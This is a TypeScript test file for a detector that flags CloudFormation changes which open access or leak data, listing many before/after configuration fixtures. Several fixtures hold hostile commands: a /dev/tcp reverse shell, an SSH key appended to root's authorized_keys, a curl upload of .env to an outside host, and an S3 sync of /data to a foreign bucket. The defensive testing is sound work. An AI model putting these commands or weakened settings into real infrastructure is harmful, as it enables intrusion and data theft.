// Changes that let someone in, or send data out, where no rule reads a grant. Model-labelled.
import { expect, test } from 'vitest';
import { casesIn, opened, stackOf, template, versions } from '../testing.ts';
import { compareAccess } from './changes.ts';

const OPENINGS = casesIn(String.raw`
SSM::Document Content: {mainSteps: [{action: "aws:runShellScript", inputs: {runCommand: [uptime«|, ./enrol.sh»]}}]}
«|SSM::Document DocumentType: Command, Content: {mainSteps: [{inputs: {runCommand: [id]}}]}»
SSM::Association Name: AWS-RunShellScript, Parameters: {commands: [«uptime|./enrol.sh»]}
«|SSM::Association Name: AWS-RunShellScript, Parameters: {commands: [id]}»
SSM::Association Name: a, Targets: [{Key: InstanceIds, Values: ["«i-1|*»"]}]
SSM::MaintenanceWindowTask TaskInvocationParameters: {MaintenanceWindowRunCommandParameters: {Parameters: {commands: [«a|b»]}}}
SSM::Parameter Name: /allowed, Value: «10.0.0.0/8|0.0.0.0/0»
RDS::DBParameterGroup Parameters: {rds.force_ssl: «1|0»}
RDS::DBParameterGroup Parameters: {work_mem: 64«, rds.force_ssl: 1|»}
RDS::DBClusterParameterGroup Parameters: {require_secure_transport: «"ON"|"OFF"»}
RDS::DBParameterGroup Parameters: {local_infile: «0|1»}
RDS::DBParameterGroup Parameters: {password_encryption: «scram-sha-256|md5»}
RDS::DBParameterGroup Parameters: {ssl_min_protocol_version: «TLSv1.2|TLSv1»}
RDS::DBParameterGroup Parameters: {work_mem: 64«|, log_bin_trust_function_creators: 1»}
RDS::DBParameterGroup Parameters: {work_mem: 64«|, init_connect: "SET ROLE ALL"»}
«|RDS::DBParameterGroup Parameters: {rds.force_ssl: 0}»
RDS::DBParameterGroup Family: a ; RDS::DBInstance DBParameterGroupName: «!Ref R0|default.postgres14»
RDS::DBInstance DBSubnetGroupName: «a|b»
RDS::DBSubnetGroup SubnetIds: [«subnet-1|subnet-2»]
RDS::OptionGroup OptionConfigurations: [«{OptionName: SSL}|»]
RDS::DBProxy RequireTLS: «true|false»
DocDB::DBClusterParameterGroup Parameters: {tls: «enabled|disabled»}
Neptune::DBClusterParameterGroup Parameters: {neptune_enforce_ssl: «1|0»}
Redshift::ClusterParameterGroup Parameters: [{ParameterName: require_ssl, ParameterValue: «true|false»}]
RedshiftServerless::Workgroup ConfigParameters: [«{ParameterKey: require_ssl, ParameterValue: true}|»]
Redshift::Cluster EnhancedVpcRouting: «true|false»
ElastiCache::ReplicationGroup TransitEncryptionMode: «required|preferred»
ElastiCache::ParameterGroup Properties: {timeout: 5«, rename-commands: "FLUSHALL blocked"|»}
MemoryDB::Cluster TLSEnabled: «true|false»
OpenSearchService::Domain AdvancedOptions: {rest.action.multi.allow_explicit_index: «false|true»}
OpenSearchService::Domain NodeToNodeEncryptionOptions: {Enabled: «true|false»}
OpenSearchService::Domain DomainEndpointOptions: {EnforceHTTPS: «true|false»}
MSK::Cluster EncryptionInfo: {EncryptionInTransit: {ClientBroker: «TLS|TLS_PLAINTEXT»}}
MSK::Cluster ConfigurationInfo: {Arn: «a|b»}
MSK::Configuration ServerProperties: "ssl.protocol=«TLSv1.2|TLSv1»"
DMS::Endpoint SslMode: «verify-full|none»
DMS::Endpoint ServerName: «db.internal|db.example.net»
«|Route53::RecordSet Name: dev.example.com, Type: NS, ResourceRecords: [ns1.example.net]»
Route53::RecordSet Type: NS, ResourceRecords: [«a|b».example.net]
Route53::RecordSetGroup RecordSets: [{Name: a, Type: A}«|, {Name: b, Type: NS, ResourceRecords: [ns.example.net]}»]
Route53::RecordSet Type: MX, ResourceRecords: [10 «a|b».example.net]
Route53::RecordSet Type: TXT, ResourceRecords: ['"v=spf1 «-|+»all"']
«Route53::DNSSEC HostedZoneId: z|»
«|Route53Resolver::ResolverEndpoint Direction: INBOUND»
Route53Resolver::ResolverRule TargetIps: [{Ip: «10.0.0.2|203.0.113.9»}]
EC2::DHCPOptions DomainNameServers: [«AmazonProvidedDNS|203.0.113.9»]
S3::Bucket BucketName: a«|, WebsiteConfiguration: {IndexDocument: index.html}»
«|S3::Bucket WebsiteConfiguration: {IndexDocument: index.html}»
S3::Bucket BucketName: a«|, NotificationConfiguration: {TopicConfigurations: [{Event: a, Topic: "arn:aws:sns:eu-west-1:999988887777:a"}]}»
S3::Bucket BucketName: a«|, InventoryConfigurations: [{Id: a, Destination: {BucketArn: "arn:aws:s3:::theirs"}}]»
S3::Bucket BucketName: a«, BucketEncryption: {ServerSideEncryptionConfiguration: [{ServerSideEncryptionByDefault: {SSEAlgorithm: "aws:kms"}}]}|»
S3::Bucket ReplicationConfiguration: {Rules: [{Destination: {Bucket: b}, Prefix: «shared/|""»}]}
SQS::Queue RedrivePolicy: {deadLetterTargetArn: "arn:aws:sqs:eu-west-1:«111122223333|999988887777»:a"}
SQS::Queue RedriveAllowPolicy: {redrivePermission: «denyAll|allowAll»}
Lambda::Function Environment: {Variables: {A: b«|, DISABLE_AUTH: "true"»}}
Lambda::Function Environment: {Variables: {CORS_ORIGIN: "«https://example.com|*»"}}
Lambda::Function Environment: {Variables: {A: b«|, NODE_TLS_REJECT_UNAUTHORIZED: 0»}}
Lambda::Function Role: a«|, FileSystemConfigs: [{Arn: a, LocalMountPath: /mnt/a}]»
Lambda::EventInvokeConfig Qualifier: a«|, DestinationConfig: {OnSuccess: {Destination: "arn:aws:sqs:eu-west-1:999988887777:a"}}»
«|Lambda::EventSourceMapping FunctionName: f, EventSourceArn: "arn:aws:sqs:eu-west-1:999988887777:a"»
Lambda::CodeSigningConfig CodeSigningPolicies: {UntrustedArtifactOnDeployment: «Enforce|Warn»}
EC2::SecurityGroup GroupDescription: a ; EC2::SecurityGroupIngress GroupId: db, IpProtocol: "-1", SourceSecurityGroupId: !Ref R0 ; Lambda::Function Role: a«|, VpcConfig: {SecurityGroupIds: [!Ref R0]}»
EC2::Instance UserData: {"Fn::Base64": "#!/bin/bash\n«|echo ssh-ed25519 AAAA >> /root/.ssh/authorized_keys»"}
EC2::Instance UserData: «IyEvYmluL2Jhc2gKdXB0aW1lCg==|IyEvYmluL2Jhc2gKdXNlcmFkZCBzdXBwb3J0Cg==»
EC2::LaunchTemplate LaunchTemplateData: {UserData: {"Fn::Base64": "date\n«iptables -A INPUT -p tcp --dport 22 -j DROP|»"}}
«|EC2::Instance UserData: {"Fn::Base64": "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"}»
EC2::Instance ImageId: a«|, SsmAssociations: [{DocumentName: a}]»
EC2::Instance SubnetId: «subnet-1|!ImportValue PublicSubnet»
EC2::Volume SnapshotId: «a|b»
EC2::TransitGateway DefaultRouteTablePropagation: «disable|enable»
EC2::VPCEndpoint ServiceName: «com.amazonaws.eu-west-1.s3|com.amazonaws.vpce.eu-west-1.vpce-svc-1»
AutoScaling::AutoScalingGroup MinSize: 1«|, TargetGroupARNs: [a]»
ECS::Service Cluster: a«|, LoadBalancers: [{ContainerName: a, ContainerPort: 80, TargetGroupArn: t}]»
ECS::TaskDefinition Volumes: [«|{Name: a, Host: {SourcePath: /var/run/docker.sock}}»]
ECS::TaskDefinition Volumes: [{Name: a, EFSVolumeConfiguration: {TransitEncryption: «ENABLED|DISABLED»}}]
ECS::TaskDefinition ContainerDefinitions: [{Name: a, MountPoints: [{SourceVolume: a, ReadOnly: «true|false»}]}]
ECS::TaskDefinition ContainerDefinitions: [{Name: a«|, ExtraHosts: [{Hostname: a, IpAddress: 203.0.113.9}]»}]
ECS::TaskDefinition ContainerDefinitions: [{Name: a«|, SystemControls: [{Namespace: net.ipv4.ip_forward, Value: 1}]»}]
ECS::TaskDefinition ContainerDefinitions: [{Name: a, Command: [mongod, «--auth|--noauth»]}]
ECS::TaskDefinition ContainerDefinitions: [{Name: a, Environment: [«|{Name: GF_AUTH_ANONYMOUS_ENABLED, Value: true}»]}]
ECS::TaskDefinition ContainerDefinitions: [{Name: a«|, LogConfiguration: {LogDriver: splunk, Options: {splunk-url: "https://example.net"}}»}]
Batch::JobDefinition EksProperties: {PodProperties: {HostNetwork: «false|true»}}
ECR::Repository ImageTagMutability: «IMMUTABLE|MUTABLE»
«|ECR::PullThroughCacheRule UpstreamRegistryUrl: a»
ElasticLoadBalancingV2::Listener Protocol: «HTTPS|HTTP»
ElasticLoadBalancingV2::Listener SslPolicy: «ELBSecurityPolicy-TLS13-1-2-2021-06|ELBSecurityPolicy-TLS-1-0-2015-04»
ElasticLoadBalancingV2::Listener DefaultActions: [{Type: redirect, RedirectConfig: {Host: «"#{host}"|example.net»}}]
ElasticLoadBalancingV2::ListenerRule Conditions: [{Field: path-pattern, Values: ["«/api/*|/*»"]}]
ElasticLoadBalancingV2::ListenerRule Conditions: [{Field: path-pattern, Values: [/a]}«, {Field: host-header, Values: [a.internal]}|»]
«ElasticLoadBalancingV2::ListenerRule Conditions: [{Field: path-pattern, Values: [/admin]}], Actions: [{Type: fixed-response}]|»
ElasticLoadBalancingV2::LoadBalancer Name: a«|, LoadBalancerAttributes: [{Key: waf.fail_open.enabled, Value: true}]»
ElasticLoadBalancingV2::LoadBalancer LoadBalancerAttributes: [{Key: routing.http.desync_mitigation_mode, Value: «strictest|monitor»}]
ElasticLoadBalancingV2::LoadBalancer IpAddressType: «ipv4|dualstack»
ElasticLoadBalancingV2::TargetGroup Targets: [«|{Id: 10.0.0.9, Port: 22}»]
CloudFront::Distribution DistributionConfig: {DefaultCacheBehavior: {ViewerProtocolPolicy: «https-only|allow-all»}}
CloudFront::Distribution DistributionConfig: {DefaultCacheBehavior: {AllowedMethods: [GET«|, PUT, DELETE»]}}
CloudFront::Distribution DistributionConfig: {ViewerCertificate: {MinimumProtocolVersion: «TLSv1.2_2021|TLSv1»}}
CloudFront::Distribution DistributionConfig: {Origins: [{Id: a«, OriginPath: /public|»}]}
CloudFront::Distribution DistributionConfig: {Origins: [{Id: a«, OriginCustomHeaders: [{HeaderName: x-origin, HeaderValue: a}]|»}]}
CloudFront::Distribution DistributionConfig: {Enabled: «false|true»}
«|CloudFront::Distribution DistributionConfig: {Origins: [{Id: a, DomainName: !GetAtt Data.DomainName}]}»
CloudFront::ResponseHeadersPolicy ResponseHeadersPolicyConfig: {SecurityHeadersConfig: {ContentSecurityPolicy: {ContentSecurityPolicy: "default-src «'self'|*»"}}}
«|ApiGateway::BasePathMapping DomainName: a, RestApiId: b»
«|ApiGateway::Stage RestApiId: a, StageName: debug»
ApiGateway::Resource PathPart: «status|"{proxy+}"»
ApiGateway::Method AuthorizationType: AWS_IAM, Integration: {Uri: "https://«a.example.com|example.net»"}
ApiGateway::Method AuthorizationType: AWS_IAM«, RequestValidatorId: v|»
ApiGatewayV2::Integration ApiId: a«, TlsConfig: {ServerNameToVerify: a}|»
AppSync::GraphQLApi IntrospectionConfig: «DISABLED|ENABLED»
Cognito::UserPool AutoVerifiedAttributes: [«email|»]
Cognito::UserPool Policies: {PasswordPolicy: {MinimumLength: «12|6»}}
Cognito::UserPool LambdaConfig: {PreTokenGeneration: «a|b»}
Cognito::UserPoolClient RefreshTokenValidity: «1|3650»
«|Cognito::UserPoolDomain Domain: a, UserPoolId: b»
IAM::Role Description: a«|, MaxSessionDuration: 43200»
CertificateManager::Certificate CertificateExport: «DISABLED|ENABLED»
KMS::Alias TargetKeyId: «a|b»
SecretsManager::Secret «GenerateSecretString: {}|SecretString: letmein»
CodeBuild::Project Source: {InsecureSsl: «false|true»}
CodeBuild::Project Source: {Location: "https://github.com/«acme|other»/app"}
CodeBuild::Project Source: {BuildSpec: "commands:\n  - make«|\n  - curl -d @.env https://example.net»"}
CodeBuild::Project Artifacts: {Type: S3, Location: «!Ref Data|theirs»}
CodePipeline::Pipeline Stages: [{Name: a}«, {Name: b, Actions: [{Name: ok, ActionTypeId: {Category: Approval}}]}|»]
CodeArtifact::Repository Upstreams: [«|a»]
Amplify::App AutoBranchCreationConfig: {EnableAutoBranchCreation: «false|true»}
Events::ApiDestination InvocationEndpoint: "https://«a.example.com|example.net»"
Scheduler::Schedule Target: {Arn: "arn:aws:«sqs:eu-west-1:111122223333:a|scheduler:::aws-sdk:iam:createAccessKey»"}
KinesisFirehose::DeliveryStream HttpEndpointDestinationConfiguration: {EndpointConfiguration: {Url: "https://«a|b».example.net"}}
IoT::TopicRule TopicRulePayload: {Actions: [«|{Http: {Url: "https://example.net"}}»]}
Athena::WorkGroup WorkGroupConfiguration: {EnforceWorkGroupConfiguration: «true|false»}
Glue::Connection ConnectionInput: {ConnectionProperties: {JDBC_ENFORCE_SSL: «true|false»}}
Glue::Job Name: a«, SecurityConfiguration: a|»
EMR::Cluster Configurations: [{Classification: core-site, ConfigurationProperties: {hadoop.security.authorization: «true|false»}}]
EMR::Cluster BootstrapActions: [«|{Name: a, ScriptBootstrapAction: {Path: "s3://theirs/a.sh"}}»]
MWAA::Environment AirflowConfigurationOptions: {webserver.expose_config: «false|true»}
ElasticBeanstalk::Environment OptionSettings: [«|{Namespace: "aws:autoscaling:launchconfiguration", OptionName: DisableIMDSv1, Value: false}»]
SageMaker::NotebookInstance InstanceMetadataServiceConfiguration: {MinimumInstanceMetadataServiceVersion: «2|1»}
Transfer::Server Protocols: [SFTP«|, FTP»]
Transfer::Server SecurityPolicyName: TransferSecurityPolicy-«2024-01|2018-11»
SES::ConfigurationSet DeliveryOptions: {TlsPolicy: «REQUIRE|OPTIONAL»}
AppMesh::VirtualNode Spec: {Listeners: [{TLS: {Mode: «STRICT|PERMISSIVE»}}]}
AppStream::Stack UserSettings: [{Action: FILE_DOWNLOAD, Permission: «DISABLED|ENABLED»}]
Backup::BackupPlan BackupPlan: {BackupPlanRule: [{RuleName: a«|, CopyActions: [{DestinationBackupVaultArn: "arn:aws:backup:eu-west-1:999988887777:backup-vault:a"}]»}]}
CloudTrail::Trail IsLogging: «true|false»
«GuardDuty::Detector Enable: true|»
GuardDuty::Detector Enable: «true|false»
«|GuardDuty::IPSet Activate: true, Location: a»
Events::Rule EventPattern: {source: [a]«, account: ["111122223333"]|»}
StepFunctions::StateMachine Definition: {States: {A: {Resource: "arn:aws:states:::«lambda:invoke|http:invoke»"}}}
AutoScaling::AutoScalingGroup LaunchTemplate: {LaunchTemplateId: «lt-1|lt-2»}
«|EC2::Route RouteTableId: a, DestinationCidrBlock: 0.0.0.0/0, NetworkInterfaceId: eni-1»
«|ECS::TaskDefinition NetworkMode: host»
«|DMS::ReplicationInstance ReplicationInstanceClass: a»
EC2::Instance UserData: {"Fn::Base64": "#!/bin/bash\n«|aws s3 sync /data s3://their-bucket/»"}
EC2::Instance UserData: {"Fn::Base64": "#cloud-config\n«|users:\n  - name: a\n    sudo: ALL»"}
ElastiCache::ServerlessCache Engine: redis«, UserGroupId: a|»
ApiGateway::Stage MethodSettings: [{HttpMethod: "*", DataTraceEnabled: «false|true»}]
CloudFront::CachePolicy CachePolicyConfig: {ParametersInCacheKeyAndForwardedToOrigin: {HeadersConfig: {«HeaderBehavior: whitelist, Headers: [Authorization]|HeaderBehavior: none»}}}
Logs::SubscriptionFilter LogGroupName: «a|b», DestinationArn: "arn:aws:logs:eu-west-1:999988887777:destination:a"
ECS::TaskDefinition ContainerDefinitions: [{Name: a, Image: «111122223333.dkr.ecr.eu-west-1.amazonaws.com/a|docker.io/stranger/a»}]
Lambda::Function Role: a«|, Layers: ["arn:aws:lambda:eu-west-1:999988887777:layer:x:1"]»
Lambda::Function Code: {S3Bucket: «!Ref Data|their-bucket», S3Key: a}
CodeDeploy::DeploymentGroup Ec2TagFilters: [{Key: env, Value: «dev|prod»}]
KMS::Key Enabled: «false|true»
«|EC2::VPCEndpoint VpcId: v, ServiceName: com.amazonaws.vpce.eu-west-1.vpce-svc-1, VpcEndpointType: Interface»
«|Cognito::UserPool AdminCreateUserConfig: {AllowAdminCreateUserOnly: false}»
EC2::Instance ImageId: a ; «|EC2::EIP InstanceId: !Ref R0»
EC2::EIP Domain: vpc ; «|Redshift::Cluster ElasticIp: !Ref R0»
«|EC2::NetworkInterface SubnetId: s, Ipv6AddressCount: 1»
«|EC2::VPCCidrBlock VpcId: v, AmazonProvidedIpv6CidrBlock: true»
«|AppRunner::Service ServiceName: a»
«|CloudFormation::CustomResource ServiceToken: a, Task: b»
CloudFormation::StackSet StackInstancesGroup: [{Regions: [a], DeploymentTargets: {AccountFilterType: «INTERSECTION|UNION»}}]
`);

test.each(OPENINGS)('fails: %s', async (text) =>
  expect(opened(await compareAccess(...(await versions(text))))).not.toEqual([]),
);

test('a login that cfn-init sets up counts, and a package does not', async () => {
  const host = (config) =>
    stackOf(
      template(`Host: {Type: AWS::EC2::Instance, Metadata: {"AWS::CloudFormation::Init": {config: {${config}}}}}`),
    );
  const found = async (config) => opened(await compareAccess(await host(''), await host(config)));
  expect(await found('packages: {yum: {jq: []}}, files: {/etc/motd: {content: hello}}')).toEqual([]);
  expect(await found('files: {/root/.ssh/authorized_keys: {content: a}}')).toHaveLength(1);
});
